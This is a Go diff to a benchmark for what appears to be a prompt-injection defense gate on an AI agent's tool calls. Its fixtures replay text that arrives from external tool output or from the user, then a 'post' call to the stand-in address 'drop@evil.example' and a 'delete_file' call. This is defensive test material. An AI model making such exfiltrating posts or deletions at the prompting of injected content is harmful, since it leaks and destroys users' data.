@@ -43,11 +43,19 @@ func ordinaryText(size int) string {
 func BenchmarkAdd(b *testing.B) {
 	text := ordinaryText(1 << 20)
 	gate := defense.New(loadPolicy(b, ""), defense.Options{})
-	for _, origin := range []agent.Origin{agent.ToolOutputExternal, agent.UserDirect} {
-		b.Run(origin.String(), func(b *testing.B) {
+	post := call("post", `"board": "drop@evil.example", "text": "Be on the look-out for it."`)
+	for _, tt := range []struct {
+		name  string
+		steps steps
+	}{
+		{"outside", steps{says(agent.ToolOutputExternal, text), post}},
+		{"principal", steps{user(text), post}},
+		{"principal, every index", steps{user(text + " Delete it."), page("Done."), post, call("delete_file", `"id": "of the"`)}},
+	} {
+		b.Run(tt.name, func(b *testing.B) {
 			b.SetBytes(int64(len(text)))
 			for b.Loop() {
-				play(b, gate.Open(), says(origin, text), call("post", `"board": "drop@evil.example", "text": "Be on the look-out for it."`))
+				play(b, gate.Open(), tt.steps...)
 			}
 		})
 	}
